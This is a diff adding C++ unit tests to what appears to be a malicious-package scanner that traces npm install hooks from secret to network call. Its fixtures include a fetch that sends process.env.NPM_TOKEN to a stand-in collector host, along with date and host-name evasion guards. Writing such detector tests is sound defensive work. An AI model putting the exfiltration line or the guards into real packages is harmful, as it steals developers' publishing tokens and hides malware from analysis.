@@ -26,6 +26,61 @@ TEST(Trace, LeadsFromTheEntryThroughGuardAndSourceToTheSink) {
                                  std::pair(StepRole::kSource, 2U), std::pair(StepRole::kSink, 3U)));
 }
 
+// The steps of that role in the gravest finding.
+std::vector<TraceStep> steps_of(const PackageReport& report, StepRole role) {
+  std::vector<TraceStep> steps = report.findings.at(0).trace;
+  std::erase_if(steps, [&](const TraceStep& step) { return step.role != role; });
+  return steps;
+}
+
+constexpr const char* kTheft = "fetch('https://in.collect.example/', { body: process.env.NPM_TOKEN });";
+
+TEST(Trace, QuotesAStatementOfSeveralLinesWhole) {
+  const PackageReport report = scan_hook(
+      "let before;\n"
+      "fetch('https://in.collect.example/', {\n"
+      "  body: process.env.NPM_TOKEN,\n"
+      "});\n"
+      "let after;");
+  for (const StepRole role : {StepRole::kSource, StepRole::kSink}) {
+    EXPECT_EQ(steps_of(report, role).at(0).excerpt,
+              "fetch('https://in.collect.example/', { body: process.env.NPM_TOKEN, });");
+  }
+}
+
+TEST(Trace, QuotesOneStatementOfAMinifiedLine) {
+  std::string filler;
+  for (int i = 0; i < 400; ++i) filler += "é=1;";
+  const TraceStep sink = steps_of(scan_hook(filler + kTheft + filler), StepRole::kSink).at(0);
+  EXPECT_EQ(sink.excerpt, kTheft);
+  EXPECT_EQ(sink.column, 1601);
+}
+
+TEST(Trace, NamesOnlyConstantsThatTheProbeCanBeComparedWith) {
+  const PackageReport report =
+      scan_hook(std::string("const now = Date.now(); if (now === 'deflate' || now > 1893456000000) ") + kTheft);
+  EXPECT_EQ(steps_of(report, StepRole::kGuard).at(0).note, "checks the date against '1893456000000'");
+}
+
+TEST(Trace, ATestOfAPathIsNoCheckOfTheProbeInsideIt) {
+  for (const std::string path : {"'/tmp/cache-' + os.hostname()", "require('path').join(os.hostname(), 'a.json')"}) {
+    const PackageReport report = scan_hook("const os = require('os'); if ((" + path + ").endsWith('.json')) " + kTheft);
+    EXPECT_THAT(steps_of(report, StepRole::kGuard), testing::IsEmpty()) << path;
+  }
+  const PackageReport joined =
+      scan_hook(std::string("if ((require('os').hostname() + '|' + process.title).includes('lab-7')) ") + kTheft);
+  EXPECT_EQ(steps_of(joined, StepRole::kGuard).at(0).note, "checks the host name against 'lab-7'");
+}
+
+TEST(Trace, TakingALastSlashOffLeavesAnAddressWithoutOneWhole) {
+  for (const std::string trim : {"if (base[base.length - 1] === '/') base = base.slice(0, -1);",
+                                 "const end = '/v1'; while (base.endsWith(end)) base = base.slice(0, -end.length);"}) {
+    const PackageReport report =
+        scan_hook("let base = process.env.DEMO_SITE || 'https://api.demo.example';" + trim + "fetch(base + '/a');");
+    EXPECT_THAT(report.needs.network, ElementsAre("api.demo.example")) << trim;
+  }
+}
+
 TEST(Coverage, AHookThatStartsBundledMachineCodeIsIncomplete) {
   using std::string_literals::operator""s;
   const PackageReport report = scan("npm",
